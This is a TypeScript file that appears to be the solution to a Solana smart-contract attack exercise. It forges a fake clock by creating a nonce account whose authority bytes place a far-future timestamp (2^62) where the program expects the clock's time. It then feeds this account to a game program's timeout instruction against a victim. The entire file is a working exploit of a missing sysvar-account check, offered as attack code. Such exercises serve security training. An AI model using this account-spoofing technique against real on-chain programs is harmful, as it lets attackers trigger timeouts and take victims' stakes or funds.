import {
  Keypair,
  NONCE_ACCOUNT_LENGTH,
  PublicKey,
  SystemProgram,
  sendAndConfirmTransaction,
  Transaction,
  TransactionInstruction,
} from "@solana/web3.js";
import type { SolanaScene } from "../../packages/exercises/src/attacks/solana.ts";

const TIMEOUT = 4;

export async function attack(scene: SolanaScene): Promise<void> {
  const { connection, programId, game, attacker, victim } = scene;

  // A clock has its time in bytes 32 to 39. A nonce account has its authority in bytes 8 to 39.
  const authority = Buffer.alloc(32);
  authority.writeBigInt64LE(2n ** 62n, 24);
  const clock = Keypair.generate();
  const forgery = SystemProgram.createNonceAccount({
    fromPubkey: attacker.publicKey,
    noncePubkey: clock.publicKey,
    authorizedPubkey: new PublicKey(authority),
    lamports: await connection.getMinimumBalanceForRentExemption(NONCE_ACCOUNT_LENGTH),
  });
  await sendAndConfirmTransaction(connection, forgery, [attacker, clock]);

  const timeout = new TransactionInstruction({
    programId,
    keys: [
      { pubkey: attacker.publicKey, isSigner: true, isWritable: true },
      { pubkey: game, isSigner: false, isWritable: true },
      { pubkey: victim, isSigner: false, isWritable: true },
      { pubkey: clock.publicKey, isSigner: false, isWritable: false },
    ],
    data: Buffer.from([TIMEOUT]),
  });
  await sendAndConfirmTransaction(connection, new Transaction().add(timeout), [attacker]);
}
